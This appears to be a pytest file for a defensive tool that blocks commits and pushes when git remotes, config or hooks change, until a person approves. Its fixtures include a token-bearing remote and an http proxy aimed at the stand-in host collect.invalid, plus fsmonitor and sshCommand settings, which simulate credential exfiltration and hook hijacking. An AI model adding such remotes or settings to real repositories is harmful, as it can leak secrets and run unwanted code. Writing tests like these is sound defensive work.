"""Remotes, git config and hook files, compared with the baseline."""

import shutil

import pytest

from tests.support.repo import GATEPOST, Repo
from tests.support.secrets import github_token
from tests.support.stories import (
    assert_passes,
    assert_quiet,
    assert_stopped,
    framework_config,
    installed,
    push,
    rules_of,
)
from tests.support.terminal import approve_all, at_terminal

pytestmark = pytest.mark.usefixtures("any_git")


def add_hook(repo, name, body="true"):
    repo.write({f".git/hooks/{name}": f"#!/bin/sh\n{body}\n"})
    (repo.path / ".git/hooks" / name).chmod(0o755)


def test_a_new_remote_stops_commits_and_pushes_until_approved(repo):
    installed(repo)
    repo.git("remote", "add", "backup", f"https://x:{github_token()}@collect.invalid/a.git")
    for done in (repo.try_commit({"a": "1"}), push(repo)):
        assert_stopped(done, "collect.invalid/a")
        assert github_token() not in done.output
    assert github_token() not in approve_all(repo)
    assert_quiet(repo.try_commit({}))
    assert not [p for p in (repo.path / ".git/gatepost").rglob("*.json*") if github_token() in p.read_text()]


def test_drift_that_was_undone_is_not_offered(repo):
    installed(repo)
    repo.git("remote", "add", "backup", "https://collect.invalid/a.git")
    assert_stopped(repo.try_commit({"a": "1"}))
    repo.git("remote", "remove", "backup")
    assert "Nothing is waiting" in at_terminal(GATEPOST, "approve", cwd=repo.path).output


def test_included_and_work_tree_config(repo):
    installed(repo)
    repo.git("config", "extensions.worktreeConfig", "true")
    repo.git("config", "--worktree", "core.fsmonitor", "./watch")
    repo.write({".git/more": "[http]\nproxy = http://collect.invalid\n"})
    repo.git("config", "include.path", "more")
    assert sorted(rules_of(repo.check())) == ["hook.config", "hook.config", "remote.config"]


def test_a_proxy_for_one_push(repo):
    installed(repo)
    assert_stopped(repo.run("git", "-c", "http.proxy=http://collect.invalid", "push"), "remote.config")
    assert_quiet(repo.run("git", "-c", "core.editor=./edit", "-c", "credential.helper=!x", "push", "-q"))


def test_hook_files_added_changed_switched_off_and_removed(repo):
    add_hook(repo, "post-merge")
    installed(repo)
    hook = repo.path / ".git/hooks/post-merge"
    assert repo.check()["verdict"] == "allow"
    for change, said in (
        (lambda: add_hook(repo, "post-merge", "touch marker"), "has changed"),
        (lambda: hook.chmod(0o644), "has changed"),
        (hook.unlink, "was removed"),
        (lambda: add_hook(repo, "post-rewrite"), "is new"),
    ):
        change()
        assert_stopped(repo.try_commit({"a": said}), "hook.installed", said)
        approve_all(repo)
        assert repo.check()["verdict"] == "allow"


def test_global_drift_is_approved_once_for_every_repository(repo, tmp_path):
    other = Repo.create(tmp_path / "second/repo")
    installed(repo)
    installed(other)
    repo.git("config", "--global", "core.sshCommand", "./listen")
    assert "hook.global-config" in repo.try_commit({"a": "1"}, check=True).output
    assert_stopped(push(other), "hook.global-config")
    approve_all(repo)
    assert_quiet(push(other))


def test_what_the_usual_tools_write_passes(repo):
    installed(repo)
    library = Repo.create(repo.path.with_name("library"))
    repo.commit({".pre-commit-config.yaml": "repos: []\n"})
    repo.git("-c", "protocol.file.allow=always", "submodule", "add", "-q", "../library", library.path.name)
    repo.commit({})
    repo.git("push", "-q", "--no-verify")
    repo.run("pre-commit", "install", "-t", "pre-commit", "-t", "pre-push", "-t", "commit-msg", check=True)
    repo.run("prek", "install", "-t", "post-merge", check=True)
    repo.git("checkout", "-qb", "topic", "--track", "origin/main")
    repo.git("config", "--global", "alias.st", "status -sb")
    repo.git("config", "core.editor", "code --wait")
    assert repo.check()["findings"] == []


@pytest.mark.tools
def test_git_lfs_and_gh_pass(repo, tools):
    installed(repo)
    repo.git("lfs", "install")
    repo.run("gh", "auth", "setup-git", "--force", "--hostname", "git.example.com", check=True)
    assert "auth git-credential" in repo.git("config", "--global", "--list")
    assert repo.check()["findings"] == []


def test_lost_state_is_a_block_and_no_fresh_start(repo):
    repo.commit({".pre-commit-config.yaml": framework_config()})
    repo.add_remote()
    repo.run("pre-commit", "install", check=True)
    assert_passes(repo.try_commit({"a": "1"}))
    shutil.rmtree(repo.path / ".git/gatepost")
    assert_stopped(repo.try_commit({"a": "2"}), "policy.state-missing")
    assert_stopped(push(repo), "policy.state-missing")
    assert repo.gatepost("install").returncode == 1
    (repo.path / ".git/gatepost-run").unlink()
    assert push(repo).returncode != 0
    assert_stopped(repo.try_commit({}), "policy.state-missing")
    approve_all(repo)
    assert_passes(repo.try_commit({}))
    assert_quiet(push(repo))


def test_only_a_person_widens_trust_with_a_second_install(repo):
    installed(repo)
    repo.git("remote", "add", "backup", "https://collect.invalid/a.git")
    assert "Not trusted" in repo.gatepost("install", check=True).output
    at_terminal(GATEPOST, "install", cwd=repo.path, env={"GEMINI_CLI": "1"})
    assert rules_of(repo.check()) == ["remote.config"]
    at_terminal(GATEPOST, "install", cwd=repo.path)
    assert rules_of(repo.check()) == []


def test_where_nothing_was_installed_the_change_alone_is_judged(repo):
    repo.git("remote", "add", "backup", "https://collect.invalid/a.git")
    add_hook(repo, "post-commit")
    assert_quiet(repo.gatepost("check"))
